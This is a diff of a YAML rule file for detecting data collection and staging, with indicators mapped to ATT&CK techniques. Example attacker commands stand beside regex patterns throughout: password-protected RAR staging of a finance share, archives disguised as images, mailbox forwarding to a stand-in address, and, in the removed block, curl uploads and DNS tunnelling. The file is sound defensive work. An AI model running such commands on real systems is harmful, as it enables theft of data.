@@ -1,4 +1,3 @@
-# Staging and exfiltration together: each is rare, and one follows the other.
 tactic: collection
 indicators:
   - name: archive_with_password
@@ -11,6 +10,28 @@ indicators:
       # The case of the option matters: -Path is no password, nor is mkdir's -p.
       - {command: '\b(7z[ar]?|(win)?rar)\b.* (a|u|-a) (.* )?-h?p\S', raw: '\s["'']?-h?p\S'}
       - {command: '\bzip\b.* -p \S', raw: '\s-P\s'}
+      - command: '^zip .*(-e|--encrypt) '
+  - name: archive_for_theft
+    says: packed files under a password, in the way of intruders who mean to carry them off
+    attack: T1560.001
+    grade: strong
+    example: rar a -hpsecret -v500m -ta20240101 C:\ProgramData\a.rar \\files\finance
+    when:
+      - command: [&packs '^\S+ [au] (.* )?-h?p\S', &staging ' \S*(/(users/public|perflogs|\$recycle\.bin|recycler|windows/(temp|tasks|debug|help))/|%public%|:/programdata/[^/ ]+( |$))']
+        raw: &password_option '\s["'']?-h?p\S'
+      - {command: [*packs, ' -t[an]\d'], raw: *password_option}
+      - {command: [*packs, ' //[^/ ]+/[a-z]\$'], raw: *password_option}
+      - {command: [*packs, ' (-n)?\S*\*\.(docx?|xlsx?|pdf|pst)\b.*\*\.\w'], raw: *password_option}
+      # An archiver under another name.
+      - {command: ['^\S+ a (.* )?-hp\S', ' -(r|m[0-5]|v\d\w*|inul|ep1?) '], unless_runs: '(win)?rar\w*'}
+  - name: archive_disguised
+    says: packed files into an archive that is named as something else
+    attack: T1036.008
+    grade: strong
+    example: tar czf /var/www/html/logo.png /etc
+    when:
+      - command: '^(tar -?[a-z]*c[a-z]*f|zip( -\w+)*|(7z[ar]?|(win)?rar) a( -\S+)*) \S+\.(jpe?g|png|gif|ico|css|pdf|mp[34]|woff2?) \S'
+      - command: '^makecab (/\S+ )*\S+ \S+\.(jpe?g|png|gif|ico|css|pdf)$'
   - name: archive_staged
     says: packed files into an archive in a temporary folder
     attack: T1074.001
@@ -21,6 +42,38 @@ indicators:
         unless_command: 'cbspersist'
         unless_image: '^/'
       - command: '\b(tar -?\w*c\w*f|zip( -\w+)*) /(var/)?tmp/\S+ .*/(etc|home|root)(/?( |$)|/\S*\.ssh)'
+      - command: ['^(7z[ar]?|(win)?rar) a |^(compress-archive|makecab|diantz) ', '/(perflogs|\$recycle\.bin|inetpub/wwwroot)/| //[^/ ]+/[a-z]\$']
+  - name: archive_made
+    says: packed files with a Windows tool, or cut a file into parts
+    attack: T1560.001
+    grade: weak
+    example: makecab a.txt a.cab
+    when:
+      - {command: '^(7z[ar]?|(win)?rar) a |^(compress-archive|makecab|diantz) ', unless_image: '^/', unless_command: 'cbspersist'}
+  - name: file_split
+    says: cut a file into parts of one size
+    attack: T1030
+    grade: weak
+    example: split -b 50m a.tgz
+    when:
+      - command: '(^|\| )split .*(-b|--bytes)'
+  - name: survey_saved
+    says: saved what it learnt of the host to a file in a temporary or public folder
+    attack: T1074.001
+    grade: medium
+    example: cmd /c ipconfig /all >> C:\Windows\Temp\a.tmp
+    when:
+      - command:
+          - '^(whoami|systeminfo|ipconfig|tasklist|netstat|arp|route|nltest|quser|query|dsquery|gpresult|dir|tree|net1? (user|view|group|localgroup|share|use|start|accounts))\b'
+          - '>>? \S*(/(te?mp|public|programdata|perflogs)/|%(te?mp|appdata|public|programdata)%)'
+  - name: files_staged
+    says: copied files from a share or from users' folders into a temporary or public folder
+    attack: T1039
+    grade: medium
+    example: robocopy \\files\finance C:\Users\Public\a /e
+    when:
+      - command: '^(xcopy|robocopy|copy|copy-item) (/\S+ )*(//\S+|\S*/users/\S+/(documents|desktop)\S*) \S*/(users/public|perflogs|\$recycle\.bin)\b'
+      - command: '^(xcopy|robocopy|copy|copy-item|esentutl) .*\.(pst|ost)\b'
   - name: archive_hidden
     says: packed files into a hidden archive in a temporary folder
     attack: T1074.001
@@ -35,7 +88,16 @@ indicators:
     example: cmd /c for /R C:\ %f in (*.docx) do copy %f C:\a
     when:
       - command: ['\bfor /r|\bdir .*/s\b|-recurse|\b(xcopy|robocopy)\b|\bfindstr\b', '[* ]\.(docx?|xlsx?|pdf|pst|ost)\b']
-      - command: '\bfind /.*\*\.(docx?|xlsx?|pdf)\b.*(-exec|xargs) (cp|tar|zip|scp|curl)\b'
+      - command: '\bfind /.*\*\.(docx?|xlsx?|pdf)\b.*(-exec|\|) (cp|tar|zip|scp|curl)\b'
+      - command: ['^(forfiles|where /r|7z[ar]? a|(win)?rar a) ', '\*\.(docx?|xlsx?|pdf|pst)\b']
+  - name: database_dumped
+    says: exported a database
+    attack: T1213.006
+    grade: weak
+    example: mysqldump --all-databases
+    when:
+      - runs: 'mysqldump|mariadb-dump|pg_dump(all)?|mongo(dump|export)|expdp'
+      - command: '^bcp .* (query)?out |^(sqlcmd|osql) .*\b(backup database|select \* from)\b'
   - name: screen_or_clipboard_captured
     says: captured the screen, the clipboard or the microphone
     attack: T1113
@@ -43,6 +105,17 @@ indicators:
     example: powershell Get-Clipboard
     when:
       - command: 'copyfromscreen|\bpsr\b.*/start|get-clipboard|clipboard\]::get|\| ?clip\b|\bxclip .*-o|\bxwd -root|\bimport -window root|soundrecorder /file|windowsaudiodevice|consentstore/(webcam|microphone)|\bffmpeg\b.*-f (gdigrab|dshow|x11grab)|\barecord\b'
+      - command: '^(nircmd\w* .*savescreenshot|fswebcam\b|parec(ord)?\b)'
+      - command: '^ffmpeg .*-f (v4l2|video4linux2|alsa|pulse) '
+  - name: mail_redirected
+    says: searched mailboxes, or had their mail forwarded
+    attack: T1114.003
+    grade: medium
+    example: powershell Set-Mailbox ann -ForwardingSmtpAddress a@example.test
+    when:
+      - command: '\b(new|set)-(inboxrule|transportrule|mailbox) .*-(forward\w+|redirect\w+|blindcopyto)\b'
+      - command: '\b(search-mailbox|new-compliancesearch|export-mailbox)\b'
+      - command: '\bnew-managementroleassignment .*(mailbox import export|applicationimpersonation)'
   - name: mailbox_exported
     says: exported a mailbox
     attack: T1114
@@ -50,34 +123,3 @@ indicators:
     example: powershell New-MailboxExportRequest -Mailbox a
     when:
       - command: 'new-mailboxexportrequest|get-inbox\b|getnamespace\(mapi\)'
-  - name: file_uploaded
-    says: uploaded a file
-    attack: T1048
-    grade: medium
-    example: curl -T a.zip https://example.test/
-    when:
-      - {command: '\bcurl\b', raw: ' (-T|--upload-file) | (-F|--form|-d|--data\S*) \S*@'}
-      - command: '\bwget\b.*--post-file|\.upload(file|data|string)\(|\b(invoke-(webrequest|restmethod)|iwr|irm)\b.*(-infile|-method (post|put))|send-mailmessage|\bftp -s:|\bpscp\b|\bbitsadmin\b.*/upload|\btar .*\| ?(ssh|nc|curl)\b|> ?/dev/(tcp|udp)/|\bping\b.* -p [0-9a-f]{8}'
-      - line: 'networkinformation\.ping\b.*\.send\('
-  - name: copied_to_bare_address
-    says: copied files to a public address that has no name
-    attack: T1048.002
-    grade: medium
-    example: scp a.tgz ann@203.0.113.7:a
-    when:
-      - {program: 'scp|rsync|sftp', command: '[ @/]\d+\.\d+\.\d+\.\d+(:\S*)?$', unless_command: '\b(10|127|192\.168|172\.(1[6-9]|2\d|3[01])|169\.254|168\.63\.129|0\.0)(\.\d+){1,3}\b'}
-  - name: cloud_copy
-    says: copied data to cloud storage
-    attack: T1567.002
-    grade: medium
-    example: rclone copy C:\data remote:a
-    when:
-      - command: '\brclone\b.* (copy|sync|move|config create)\b|\bmega(cmd|sync|-put)\b'
-  - name: dns_as_channel
-    says: carried data in DNS queries
-    attack: T1071.004
-    grade: medium
-    example: nslookup -q=txt a.example.test
-    when:
-      - command: '\bnslookup\b.*-(q|type|querytype)=txt|resolve-dnsname.*\btxt\b|\b(dig|nslookup|host|getent a?hosts)\b.* [a-z0-9]{32,}\.\w+\.\w|dns-query\?name=|/resolve\?name='
-      - line: '\b(xxd|base64|base32)\b.*\b(dig|nslookup)\b'
